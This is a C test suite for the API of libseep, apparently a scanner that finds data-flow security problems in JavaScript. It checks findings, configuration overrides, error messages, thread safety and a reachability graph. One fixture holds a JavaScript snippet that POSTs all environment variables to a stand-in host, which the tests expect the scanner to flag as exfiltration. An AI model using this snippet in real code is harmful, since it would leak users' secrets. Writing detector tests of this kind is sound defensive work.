// libseep through seep.h alone.
#include <glib.h>
#include <glib/gstdio.h>
#include <seep.h>

static const char SENDS[] = "const all = JSON.stringify(process.env);\n"
                            "fetch('https://collect.example/', {method: 'POST', body: all});\n";

typedef struct {
  char *path;
} Folder;

static void make_folder(Folder *folder, G_GNUC_UNUSED const void *data) {
  folder->path = g_dir_make_tmp("seep-api-XXXXXX", NULL);
}

static void remove_folder(Folder *folder, G_GNUC_UNUSED const void *data) {
  g_autoptr(GDir) listing = g_dir_open(folder->path, 0, NULL);
  for (const char *name; (name = g_dir_read_name(listing));) {
    g_autofree char *path = g_build_filename(folder->path, name, NULL);
    g_remove(path);
  }
  g_rmdir(folder->path);
  g_free(folder->path);
}

static void write_file(const Folder *folder, const char *name, const char *text) {
  g_autofree char *path = g_build_filename(folder->path, name, NULL);
  g_assert_true(g_file_set_contents(path, text, -1, NULL));
}

static SeepOptions *options_for(const Folder *folder, const char *name, const char *text) {
  write_file(folder, name, text);
  SeepOptions *options = seep_options_new();
  seep_options_add_path(options, folder->path);
  g_assert_true(seep_options_set(options, "no-cache", NULL, NULL));
  return options;
}

static SeepReport *check_and_free(SeepOptions *options) {
  SeepReport *report = seep_check(options, NULL);
  seep_options_free(options);
  g_assert_nonnull(report);
  return report;
}

static void assert_says(char **error, const char *words) {
  g_assert_nonnull(strstr(*error, words));
  g_clear_pointer(error, seep_free);
}

static void count_progress(void *calls, const char *activity, unsigned done, unsigned total) {
  g_assert_true(*activity && done <= total);
  g_atomic_int_inc((int *)calls);
}

static void test_findings(Folder *folder, G_GNUC_UNUSED const void *data) {
  SeepOptions *options = options_for(folder, "index.js", SENDS);
  int calls = 0;
  seep_options_on_progress(options, count_progress, &calls);
  SeepReport *report = check_and_free(options);
  g_assert_cmpint(calls, >, 0);
  g_assert_cmpint(seep_report_status(report), ==, SEEP_FINDINGS);
  g_assert_cmpuint(seep_report_finding_count(report), ==, 1);
  const SeepFinding *finding = seep_report_finding(report, 0);
  g_assert_cmpstr(finding->rule, ==, "exfiltration");
  g_assert_true(g_str_has_suffix(finding->path, "/index.js"));
  g_assert_cmpuint(finding->line, ==, 2);
  g_assert_cmpuint(seep_finding_step(finding, 0)->line, ==, 1);
  g_assert_null(seep_finding_step(finding, finding->step_count));
  g_assert_null(seep_report_finding(report, 1));
  char *json = seep_report_write(report, "json", false, NULL), *error = NULL;
  g_assert_nonnull(strstr(json, finding->fingerprint));
  seep_free(json);
  g_assert_null(seep_report_write(report, "jsn", false, &error));
  assert_says(&error, "did you mean `json`");
  seep_report_free(report);
}

static void test_gaps(Folder *folder, G_GNUC_UNUSED const void *data) {
  SeepReport *report = check_and_free(options_for(folder, "broken.js", "function ((( {\n"));
  g_assert_cmpint(seep_report_status(report), ==, SEEP_INCOMPLETE);
  g_assert_true(g_str_has_suffix(seep_report_gap(report, 0)->path, "/broken.js"));
  g_assert_null(seep_report_gap(report, seep_report_gap_count(report)));
  seep_report_free(report);
}

static void test_options_override_the_file(Folder *folder, G_GNUC_UNUSED const void *data) {
  write_file(folder, "seep.yaml", "ignore: [exfiltration]\n");
  SeepReport *quiet = check_and_free(options_for(folder, "index.js", SENDS));
  g_assert_cmpint(seep_report_status(quiet), ==, SEEP_CLEAN);
  seep_report_free(quiet);
  SeepOptions *options = options_for(folder, "index.js", SENDS);
  g_assert_true(seep_options_set(options, "select", "exfil*", NULL));
  SeepReport *loud = check_and_free(options);
  g_assert_cmpint(seep_report_status(loud), ==, SEEP_FINDINGS);
  seep_report_free(loud);
}

static void test_mistakes(void) {
  SeepOptions *options = seep_options_new();
  char *error = NULL;
  g_assert_false(seep_options_set(options, "selct", "xss", &error));
  assert_says(&error, "did you mean `select`");
  g_assert_false(seep_options_set(options, "jobs", NULL, &error));
  assert_says(&error, "jobs: the value is empty");
  g_assert_false(seep_options_set(options, "output", "report.txt", NULL));
  seep_options_add_path(options, "no such folder");
  g_assert_null(seep_check(options, &error));
  assert_says(&error, "no such folder");
  seep_options_free(options);
  options = seep_options_new();
  g_assert_false(seep_options_set(options, NULL, NULL, NULL));
  seep_options_add_path(options, NULL);
  g_assert_null(seep_check(options, NULL));
  seep_options_free(options);
  g_assert_null(seep_rule_title(NULL));
  seep_options_free(NULL);
  seep_report_free(NULL);
  seep_graph_free(NULL);
  seep_answer_free(NULL);
}

static void *check_as_json(void *options) {
  SeepReport *report = seep_check(options, NULL);
  char *json = seep_report_write(report, "json", false, NULL);
  seep_report_free(report);
  return json;
}

static void test_threads_share_options(Folder *folder, G_GNUC_UNUSED const void *data) {
  SeepOptions *options = options_for(folder, "index.js", SENDS);
  GThread *threads[4];
  for (size_t i = 0; i < G_N_ELEMENTS(threads); i++) threads[i] = g_thread_new(NULL, check_as_json, options);
  char *expected = check_as_json(options);
  for (size_t i = 0; i < G_N_ELEMENTS(threads); i++) {
    char *json = g_thread_join(threads[i]);
    g_assert_cmpstr(json, ==, expected);
    seep_free(json);
  }
  seep_free(expected);
  seep_options_free(options);
}

static void test_rules(void) {
  g_assert_cmpstr(seep_rule_id(0), ==, "residue-buffer");
  for (size_t i = 0; seep_rule_id(i); i++) {
    g_assert_nonnull(seep_rule_title(seep_rule_id(i)));
    g_assert_nonnull(strstr(seep_rule_page(seep_rule_id(i)), seep_rule_id(i)));
  }
  g_assert_null(seep_rule_title("none"));
  g_assert_null(seep_rule_page("none"));
}

static void append_edge(void *text, const SeepEdge *edge) {
  g_string_append_printf(text, "%u-%u@%u ", edge->from, edge->to, edge->site);
}

// Two callers of one function, 2: each source comes back only to its own sink, and one of those is guarded.
static void test_graph(void) {
  SeepGraph *graph = seep_graph_new(5, NULL);
  for (uint32_t caller = 0; caller < 2; caller++) {
    g_assert_true(seep_graph_add_source(graph, caller) &&
                  seep_graph_add_sink(graph, 3 + caller, caller ? 7 : UINT32_MAX));
    g_assert_true(seep_graph_add_edge(graph, SEEP_EDGE_CALL, caller, 2, 10 + caller));
    g_assert_true(seep_graph_add_edge(graph, SEEP_EDGE_RETURN, 2, 3 + caller, 10 + caller));
  }
  SeepAnswer *both = seep_reach(graph, NULL, NULL);
  g_assert_true(seep_graph_add_sanitizer(graph, 2, UINT32_MAX));
  SeepAnswer *one = seep_reach(graph, NULL, NULL);
  seep_graph_free(graph);
  g_assert_cmpuint(seep_answer_pair_count(both), ==, 2);
  g_assert_cmpuint(seep_answer_pair_count(one), ==, 1);
  g_assert_cmpmem(seep_answer_pair(one, 0), sizeof(SeepPair), (&(SeepPair){1, 4, 7}), sizeof(SeepPair));
  g_autoptr(GString) path = g_string_new(NULL);
  g_assert_true(seep_answer_path(one, 0, append_edge, path));
  g_assert_false(seep_answer_path(one, 1, append_edge, path));
  g_assert_cmpstr(path->str, ==, "1-2@11 2-4@11 ");
  seep_answer_free(both);
  seep_answer_free(one);
}

static void test_graph_refusals(void) {
  char *error = NULL;
  g_assert_null(seep_graph_new(UINT32_MAX, &error));
  assert_says(&error, "limit");
  SeepGraph *graph = seep_graph_new(0, NULL);
  g_assert_false(seep_graph_add_edge(graph, SEEP_EDGE_PLAIN, 0, 0, 0) || seep_graph_add_source(graph, 0) ||
                 seep_graph_add_sink(graph, 0, 0) || seep_graph_add_sanitizer(graph, 0, 0));
  SeepAnswer *answer = seep_reach(graph, NULL, NULL);
  g_assert_null(seep_answer_pair(answer, 0));
  seep_answer_free(answer);
  seep_graph_free(graph);
}

int main(int count, char **arguments) {
  g_test_init(&count, &arguments, NULL);
  g_test_add("/api/findings", Folder, NULL, make_folder, test_findings, remove_folder);
  g_test_add("/api/gaps", Folder, NULL, make_folder, test_gaps, remove_folder);
  g_test_add("/api/options-override-the-file", Folder, NULL, make_folder, test_options_override_the_file,
             remove_folder);
  g_test_add_func("/api/mistakes", test_mistakes);
  g_test_add("/api/threads-share-options", Folder, NULL, make_folder, test_threads_share_options, remove_folder);
  g_test_add_func("/api/rules", test_rules);
  g_test_add_func("/api/graph", test_graph);
  g_test_add_func("/api/graph-refusals", test_graph_refusals);
  return g_test_run();
}
